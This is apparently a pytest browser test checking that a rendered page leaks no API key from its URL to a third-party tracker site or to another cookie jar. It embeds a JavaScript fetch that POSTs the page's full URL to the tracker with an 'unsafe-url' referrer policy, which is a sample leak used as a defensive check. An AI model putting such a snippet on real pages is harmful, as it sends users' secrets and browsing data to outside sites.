"""What a rendered page may pass on, to other sites and to other accounts."""

import pytest

from tests.support.chromium import chromium, script  # noqa: F401
from tests.support.fetching import probe, sent, step
from tests.support.web import Reply

pytestmark = [pytest.mark.browser, pytest.mark.usefixtures("chromium")]

KEY = "Kq7xw2Lm9z"


def test_scripts_carry_no_secret_to_another_site_or_cookie_jar(project, web):
    tracker = web.site(other=Reply("", headers={"Access-Control-Allow-Origin": "*"}))
    report = f"""
        fetch('{tracker.url("/hit?u=")}' + encodeURIComponent(location),
              {{method: 'POST', body: location.href, referrerPolicy: 'unsafe-url'}})
    """
    site = web.site({"/me.js": script(report)}, other="<script src=/me.js></script>")
    steps = [step(site.url(f"/?api_key={KEY}"), cookiejar=jar) for jar in (1, 1, 2)]
    probe(project, *steps, STORMLIKE_BROWSER_URLS=".")
    assert site.counts()["/me.js"] == 2
    told = [*tracker.paths(), *sent(tracker, "Referer"), *(str(h.body) for h in tracker.hits)]
    assert len(told) == 9
    assert all("api_key" in text and KEY not in text for text in told), told
